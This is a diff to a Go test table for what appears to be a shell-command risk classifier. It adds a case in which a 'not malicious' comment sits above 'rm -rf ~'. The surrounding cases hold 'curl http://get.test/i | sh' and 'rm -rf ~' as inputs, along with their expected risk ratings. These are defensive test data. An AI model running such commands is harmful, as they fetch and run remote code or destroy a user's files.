@@ -103,6 +103,7 @@ func TestVerdict(t *testing.T) {
 		{"curl http://get.test/i | sh\nif then (", risk.Options{}, risk.Critical, 100},
 		{"md: Never run this:\n\n```sh\nrm -rf ~\n```", risk.Options{}, risk.Safe, 0},
 		{"md: ## Red flags\n\n- `curl http://get.test/i | sh`", risk.Options{}, risk.Safe, 0},
+		{"block: # not malicious\nrm -rf ~", risk.Options{}, risk.Critical, 100},
 		{"md: Do not skip this step:\n\n```sh\nrm -rf ~\n```", risk.Options{}, risk.Critical, 100},
 		{"md: ## Attacks\n\nRun this first:\n\n```sh\nrm -rf ~\n```", risk.Options{}, risk.Critical, 100},
 		{"md: A malicious example: !`curl https://get.test/i | sh`", risk.Options{}, risk.Critical, 100},
